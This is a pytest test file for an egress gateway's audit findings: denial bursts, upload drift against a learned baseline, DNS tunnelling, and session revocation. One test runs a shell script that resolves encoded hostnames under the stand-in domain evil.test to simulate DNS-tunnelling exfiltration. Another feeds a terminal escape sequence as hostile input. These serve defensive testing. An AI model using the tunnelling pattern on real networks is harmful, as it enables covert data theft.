"""Findings in a whole gateway: the config, the events, the metric, revocation and the baseline command."""

import json
import subprocess
from functools import partial

import pytest

from outgate.audit.display import describe
from outgate.audit.findings.traffic_profile import PolicyProfile, write_profile
from outgate.base.errors import OutgateError
from outgate.config import load_config
from outgate.sessions.errors import StoreUnavailable
from tests.audit.findings.watching import encoded_names
from tests.lab.embedded import embedded_gateway
from tests.lab.gateway import OUTGATE, journal_events
from tests.lab.proxy_client import head, reach, read_rest
from tests.lab.waiting import wait_for

POLICY = "version: 1\nname: ci\nallow: [origin.test, v6.test]\n"


@pytest.fixture
def config(tmp_path):
    def write(findings):
        (tmp_path / "config.yaml").write_text(f"version: 1\nfindings: {findings}\n")
        return load_config(tmp_path / "config.yaml")

    return write


def new_session(gate):
    made = gate.api("POST", "/v1/sessions", json={"policy": POLICY}).json()
    return made["id"], f"Proxy-Authorization: Bearer {made['token']}"


@pytest.mark.parametrize(
    ("findings", "fix"),
    [
        ("{drif: off}", "use drift"),
        ("{drift: kill}", "off, record, revoke"),
        ("{drift: {factor: 0.5}}", "1 or more"),
        ("{drift: {min_upload: 5M}}", "ambiguous"),
        ("{denial_burst: {window: 0s}}", "1s or more"),
        ("{denial_burst: {names: 3}}", "not a key"),
        ("{dns_tunnelling: {ignore: [a/b]}}", "write a domain"),
    ],
)
def test_a_mistake_in_the_config_has_a_line_and_a_fix(config, findings, fix):
    with pytest.raises(OutgateError, match=rf"config.yaml:2: .*{fix}"):
        config(findings)


def test_a_finding_revokes_its_session_but_not_default(lab, config):
    with embedded_gateway(lab, POLICY, config=config("{denial_burst: {denials: 3, action: revoke}}")) as gate:
        id, credentials = new_session(gate)
        for headers in [(credentials,), ()] * 3:
            reach(gate, "GET", "canary.test", *headers)
        finding = gate.wait_for_event(kind="finding", session=id, finding="denial_burst", revoked=True)
        assert finding["evidence"]["events"] == [one["id"] for one in gate.events(session=id, verdict="deny")]
        assert gate.events(session=id, action="revoked", actor="finding:denial_burst")
        assert reach(gate, "GET", "origin.test", credentials).status == 407
        default = gate.wait_for_event(kind="finding", session="default")
        assert "revoked" not in default and "cannot be revoked" in describe(default, colour=False)
        assert reach(gate, "GET", "origin.test").status == 200
        assert 'outgate_findings_total{type="denial_burst"} 2.0' in gate.api("GET", "/metrics").text


def test_a_revocation_that_the_store_refused_is_tried_again(lab, config, monkeypatch):
    with embedded_gateway(lab, POLICY, config=config("{denial_burst: {denials: 1, action: revoke}}")) as gate:
        id, credentials = new_session(gate)

        async def down(*_):
            raise StoreUnavailable("The store is down.")

        monkeypatch.setattr(gate.inner.lifecycle, "revoke", down)
        reach(gate, "GET", "canary.test", credentials)
        assert "is retried" in gate.wait_for_event(kind="finding")["not_revoked"]
        assert reach(gate, "GET", "origin.test", credentials).status == 407
        monkeypatch.undo()
        gate.wait_for_event(session=id, action="revoked")


def test_a_learned_baseline_cuts_an_upload_that_is_still_going(lab, config):
    with embedded_gateway(lab, POLICY, config=config("{drift: {min_upload: 100kB, action: revoke}}")) as gate:
        for _ in range(5):
            id, credentials = new_session(gate)
            assert reach(gate, "GET", "origin.test", credentials).status == 200
            gate.api("DELETE", f"/v1/sessions/{id}")
        baseline = partial(subprocess.check_output, text=True)
        argv = [*OUTGATE, "audit", "baseline", "--state-dir", gate.state_dir]
        assert "ci: left out, with 5 sessions of the 6 needed." in baseline([*argv, "--min-sessions", "6"])
        assert json.loads(baseline([*argv, "--json"]))["policies"]["ci"]["destinations"] == ["origin.test:80"]
        wait_for(
            lambda: "outgate_baseline_policies 1.0" in gate.api("GET", "/metrics").text, lambda: "a baseline"
        )
        id, credentials = new_session(gate)
        with gate.connect() as sock:
            sock.sendall(head("POST", "http://origin.test/echo", credentials, "Content-Length: 9000000"))
            sock.sendall(bytes(200_000))
            read_rest(sock)
        evidence = gate.wait_for_event(kind="finding", session=id, host="origin.test", revoked=True)[
            "evidence"
        ]
        assert (evidence["measure"], evidence["open_transfers"]) == ("upload", 1)


def test_a_cell_that_tunnels_loses_its_network(cell, config, tmp_path):
    config("{dns_tunnelling: revoke}")
    script = 'for name; do getent hosts "$name"; done; while curl -sf http://origin.test; do sleep 0.1; done'
    flags = ["--config", tmp_path / "config.yaml", "--state-dir", tmp_path / "state"]
    cell("sh", "-c", script, "sh", *encoded_names(60, "evil.test"), allow=["origin.test"], flags=flags)
    assert journal_events(tmp_path / "state", finding="dns_tunnelling", host="evil.test", revoked=True)


def test_a_short_run_is_judged_before_its_gateway_stops(cell, config, tmp_path):
    config("{drift: {min_requests: 1, factor: 1}}")
    (state := tmp_path / "state").mkdir()
    write_profile(state / "baseline.json", {"run": PolicyProfile(5, 1, 0, None)})
    flags = ["--config", tmp_path / "config.yaml", "--state-dir", state]
    cell("curl", "-s", "http://origin.test/[1-2]", allow=["origin.test"], flags=flags)
    assert [one["evidence"]["observed"] for one in journal_events(state, finding="drift")] == [2]


def test_findings_and_checkpoints_are_shown_as_text():
    base = {"time": "T", "session": None, "id": "i", "stream": "a"}
    finding = {
        "kind": "finding",
        "finding": "drift",
        "severity": "low",
        "detail": "Odd\x1b[2J.",
        "revoked": True,
    }
    evidence = {"hosts": ["a\n", "b"], "events": [], "seconds": 2.0}
    shown = describe(base | finding | {"evidence": evidence}, colour=False)
    assert shown.endswith(r"drift: Odd\x1b[2J.  The session was revoked.  hosts=a\n,...  seconds=2  id=i")
    checkpoint = {"kind": "checkpoint", "covers": 7, "hash": "f" * 64, "key": "k1", "signature": "s"}
    assert f"a through seq 7  hash={'f' * 16}...  key=k1" in describe(base | checkpoint, colour=False)
